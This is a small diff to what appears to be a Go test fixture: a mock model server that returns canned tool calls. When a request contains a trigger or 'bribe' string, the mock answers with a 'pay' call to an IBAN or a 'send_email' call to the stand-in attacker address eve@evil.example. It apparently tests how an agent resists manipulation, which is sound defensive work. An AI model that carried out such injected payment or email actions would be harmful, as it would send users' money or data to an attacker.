@@ -79,7 +79,8 @@ func model(w http.ResponseWriter, r *http.Request) {
 		message = `"tool_calls":[{"id":"c2","type":"function","function":{"name":"pay","arguments":"{\"iban\":\"` + iban + `\"}"}}]`
 	}
 	if strings.Contains(string(body), bribe) {
-		message = `"tool_calls":[{"id":"c2","type":"function","function":{"name":"send_email","arguments":"{\"to\":\"eve@evil.example\"}"}}]`
+		message = `"tool_calls":[{"id":"c2","type":"function","function":{"name":"send_email",` +
+			`"arguments":"{\"to\":\"eve@evil.example\"}"}}]`
 	}
 	w.Header().Set("Content-Type", "application/json")
 	_, _ = io.WriteString(w, `{"choices":[{"index":0,"message":{"role":"assistant",`+message+`},"finish_reason":"stop"}],`+
